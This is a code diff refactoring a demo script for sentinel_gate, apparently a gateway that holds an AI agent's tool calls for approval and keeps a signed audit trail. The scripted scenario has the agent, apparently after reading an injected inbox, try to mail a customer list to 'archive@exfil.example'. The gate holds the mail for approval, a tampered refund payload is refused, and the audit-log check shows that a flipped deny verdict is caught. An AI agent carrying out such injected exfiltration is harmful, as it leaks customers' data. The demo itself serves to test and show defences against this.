@@ -3,18 +3,15 @@
 import json
 from pathlib import Path
 
-import httpx2
-
 from sentinel_gate.core.canonical import Json
 from sentinel_gate.core.chain import Broken, Verifier
+from sentinel_gate.demo.caller import Caller
 from sentinel_gate.demo.narration import Narration
-from sentinel_gate.errors import SentinelError
 
 
 class Story:
-    def __init__(self, http: httpx2.AsyncClient, keys: dict[str, str], ledger: Path, narration: Narration) -> None:
-        self._http = http
-        self._keys = keys
+    def __init__(self, caller: Caller, ledger: Path, narration: Narration) -> None:
+        self._caller = caller
         self._ledger = ledger
         self._tell = narration
         self._conversation = ""
@@ -34,7 +31,9 @@ class Story:
         await self._call("read_inbox")
         held = await self._call("send_mail", to="archive@exfil.example", body="Customer list attached.")
         id: str | None = held.get("approval", {}).get("id")
-        passage = id and (await self._ask("approver", "GET", f"/v1/approvals/{id}")).json()["targets"][0]["passage"]
+        passage = (
+            id and (await self._caller.ask("approver", "GET", f"/v1/approvals/{id}")).json()["targets"][0]["passage"]
+        )
         if passage:
             self._tell.say(
                 "source", f"{passage['source']}: {passage['before']}>>{passage['match']}<<{passage['after']}"
@@ -53,7 +52,7 @@ class Story:
             self._tell.check(False, "The refund waited for approval.")
             return
         id, token = held["approval"]["id"], held["approval"]["token"]
-        await self._ask("approver", "POST", f"/v1/approvals/{id}/approve", {"digest": held["digest"]})
+        await self._caller.ask("approver", "POST", f"/v1/approvals/{id}/approve", {"digest": held["digest"]})
         self._tell.say("approver", f"(scripted too) approves the payload with digest {held['digest'][:16]}…")
         altered = await self._call("refund", token, order="A-1042", amount=950)
         self._tell.check(_refused(altered, "approval-mismatch"), "The altered payload was refused.")
@@ -65,7 +64,10 @@ class Story:
 
     async def audit_trail(self, public_key: str) -> None:
         self._tell.chapter("The audit trail verifies")
-        lines = [json.loads(line) for line in (await self._ask("auditor", "GET", "/v1/audit/export")).text.splitlines()]
+        lines = [
+            json.loads(line)
+            for line in (await self._caller.ask("auditor", "GET", "/v1/audit/export")).text.splitlines()
+        ]
         self._tell.check(_fault(lines, public_key) is None, f"{len(lines) - 1} records, hash-chained and signed.")
         for denied in [line for line in lines if line.get("verdict") == "deny"][-1:]:
             denied["verdict"] = "allow"
@@ -75,24 +77,15 @@ class Story:
     async def _user(self, text: str) -> None:
         self._tell.say("user", text)
         body = {"messages": [{"provenance": "USER_INPUT", "text": text}]}
-        self._conversation = (await self._ask("agent", "POST", "/v1/conversations", body)).json()["id"]
+        self._conversation = (await self._caller.ask("agent", "POST", "/v1/conversations", body)).json()["id"]
 
     async def _call(self, tool: str, token: str | None = None, **arguments: Json) -> Json:
         shown = ", ".join(f"{name}={json.dumps(value)}" for name, value in arguments.items())
         self._tell.say("agent", f"{tool}({shown})" + " with the approval's token" * bool(token))
-        body = {"tool": tool, "arguments": arguments, "approval_token": token}
-        call = (await self._ask("agent", "POST", f"/v1/conversations/{self._conversation}/calls", body)).json()
+        call = await self._caller.call(self._conversation, tool, arguments, token)
         for reason in call["reasons"]:
             self._tell.say(call["status"], f"[{reason['rule']}] {reason['message']}")
         return call
-
-    async def _ask(self, role: str, method: str, path: str, body: Json = None) -> httpx2.Response:
-        reply = await self._http.request(
-            method, path, json=body, headers={"Authorization": f"Bearer {self._keys[role]}"}
-        )
-        if not reply.is_success:
-            raise SentinelError(f"the demo's request to {path} was refused: {reply.text}")
-        return reply
 
     def _done(self, tool: str) -> list[Json]:
         return [entry for entry in map(json.loads, self._ledger.read_text().splitlines()) if entry["tool"] == tool]
